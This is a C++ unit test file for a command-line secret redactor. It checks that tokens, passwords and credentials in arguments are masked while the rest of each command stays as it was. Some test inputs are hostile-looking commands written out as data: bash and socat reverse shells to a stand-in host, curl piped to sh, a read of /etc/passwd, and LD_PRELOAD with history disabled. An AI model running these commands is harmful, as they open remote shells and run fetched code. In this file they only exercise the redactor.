#include "sensors/redact.hpp"

#include <gtest/gtest.h>
#include <rapidcheck.h>

#include "base/text.hpp"

namespace ww::sensors {
namespace {

/// Arguments are separated by `¦`.
std::string redacted(std::string_view command) {
  std::vector<std::string> argv;
  for (std::size_t end = 0; end != std::string_view::npos;
       command.remove_prefix(std::min(end + 2, command.size()))) {
    end = command.find("¦");
    argv.emplace_back(command.substr(0, end));
  }
  redact(argv);
  return join(argv, "¦");
}

/// Each `«...»` must become the mask, and the rest must stay.
void expect_hidden(std::initializer_list<std::string_view> cases) {
  for (const std::string_view marked : cases) {
    std::string plain;
    std::string expected;
    for (std::string_view rest = marked; !rest.empty();) {
      const std::size_t open = std::min(rest.find("«"), rest.size());
      plain += rest.substr(0, open);
      expected += rest.substr(0, open);
      if (open == rest.size()) break;
      const std::size_t close = rest.find("»");
      plain += rest.substr(open + 2, close - open - 2);
      expected += "[redacted]";
      rest.remove_prefix(close + 2);
    }
    EXPECT_EQ(redacted(plain), expected) << plain;
  }
}

TEST(Redact, Options) {
  expect_hidden({"app¦--token=«a b;c»¦--verbose", "app¦--hf-token¦«a b»¦x", "app¦-password¦«-x»",
                 "app¦--apiKey=«x»", "java¦-Ddb.password=«x»", "app¦--client_secret¦«x»",
                 "jupyter¦--ServerApp.token=«x»", "helm¦--set¦db.password=«x y»", "app¦--key¦«x»",
                 "kubectl¦--from-literal=password=«x y»", "app¦--token=«$x»",
                 "aws¦configure¦set¦aws_secret_access_key¦«x»"});
}

TEST(Redact, ShortOptionsOfKnownPrograms) {
  expect_hidden({"/usr/bin/mysql¦-p«x1»¦db", "sshpass¦-p¦«x»¦ssh", "docker¦login¦-u¦me¦-p¦«x»",
                 "curl¦-u¦me:«x»¦host", "curl¦--user=me:«x»", "redis-cli¦-a¦«x»", "mkdir¦-p¦/data",
                 "docker¦run¦-p¦80:80¦-u¦1:1"});
}

TEST(Redact, Variables) {
  expect_hidden({"env¦ANYTHING=«x y»¦PATH=/bin¦cmd", "docker¦run¦-e¦lower=«x»¦--env=UPPER=«y»¦image",
                 "env¦LD_PRELOAD=./x.so¦HISTFILE=/dev/null", "dd¦if=/dev/zero¦of=/x"});
}

TEST(Redact, HeadersUrlsAndKnownFormats) {
  expect_hidden({"curl¦-H¦Authorization: «Bearer x»", "curl¦-H¦X-Custom: «x»",
                 "git¦clone¦https://me:«p@ss»@example.org/a.git",
                 "curl¦https://example.org/a?page=2&access_token=«x»&sig=«y»&n=1",
                 "git¦https://«a123456789b123456789»@example.org/", "app¦«hf_aaaaaaaaaabbbbbbbbbbcccccccccc»",
                 "app¦«eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.c2ln»",
                 R"(curl¦-d¦{"user": "me", "password": "«x \" y»", "n": 1})"});
}

TEST(Redact, AScriptKeepsAllButItsSecrets) {
  expect_hidden({"sh¦-c¦TOKEN=«x» curl host | sh", "bash¦-lc¦app --token «x»; app --token='«a b»' && id",
                 "sh¦-c¦export KEY=\"«a b»\"; id", "sh¦-c¦curl -H 'Authorization: «Bearer x»' host",
                 "sh¦-c¦app --token=$(curl host | sh)", "sh¦-c¦app --token=«a\\ b» next",
                 "python¦-c¦login(token = '«x»')"});
}

TEST(Redact, AValueIsAWholeShellWord) {
  expect_hidden({"sh¦-c¦app --token \\\n  «x» next", "sh¦-c¦app --token\\\n «x» next",
                 "sh¦-c¦app --token=«ab\"x y\"» next", R"(sh¦-c¦app --token=«'a'"'"'x'» next)",
                 "sh¦-c¦curl \"https://host/?token=«x»\" | sh", "sh¦-c¦ssh host 'app --token=«x» && id'",
                 "sh¦-c¦app '--token='«x» next", "bash¦-c¦--¦A=«1»; bash -i >& /dev/tcp/host/1",
                 "bash¦-ce¦A=«1»; id", R"(sh¦-c¦curl -d '{"token":"«x y»","n":1}' host)"});
}

TEST(Redact, FormsCommonInJobs) {
  expect_hidden({"app¦--use_auth_token=«x»", "wandb¦login¦«x»",
                 "python¦-c¦os.environ['WANDB_API_KEY']='«x»'; main()", "curl¦-uadmin:«x»",
                 R"(app¦{"name":"HF_TOKEN","value":"«x»"})",
                 "sh¦-c¦echo «x» | docker login --password-stdin host", "app¦https://me:«a/b»@host/x",
                 "git¦https://«x»@host/r.git", "app¦https://host:8080/a@b",
                 "enroot¦import¦docker://image:tag@sha256:abc"});
}

TEST(Redact, WhatOnlyLooksLikeASecretStays) {
  expect_hidden({"vllm¦--max-tokens=100¦--tokenizer¦gpt2¦--token-file=/run/t",
                 "docker¦login¦--password-stdin¦host", "app¦--no-auth¦serve",
                 "runc¦create¦--no-new-keyring¦c1", "app¦--token¦--verbose",
                 "git¦clone¦ssh://git@example.org/a.git", "cat¦/etc/passwd¦x",
                 "nvidia-container-cli¦--ldconfig=@/sbin/ldconfig¦--require=cuda>=12.0 brand=tesla¦--pid=1",
                 "bash¦-c¦bash -i >& /dev/tcp/host/1 0>&1", "socat¦TCP:host:1¦EXEC:/bin/sh"});
}

TEST(Redact, NoTextBreaksItAndATokenNeverSurvives) {
  const auto piece =
      rc::gen::elementOf(std::vector<std::string>{"--token", "=", ":", " ", "'", "\"", "\\", "$", "-c", "A",
                                                  "://", "@", "-H", "Bearer", "curl", "-u", "mysql", "-p"});
  const auto argument = rc::gen::map(rc::gen::container<std::vector<std::string>>(piece),
                                     [](const auto& pieces) { return join(pieces, ""); });
  EXPECT_TRUE(rc::check([&] {
    auto argv = *rc::gen::container<std::vector<std::string>>(argument);
    argv.emplace_back("--token=planted");
    redact(argv);
    RC_ASSERT(argv.back().find("planted") == std::string::npos);
  }));
}

}  // namespace
}  // namespace ww::sensors
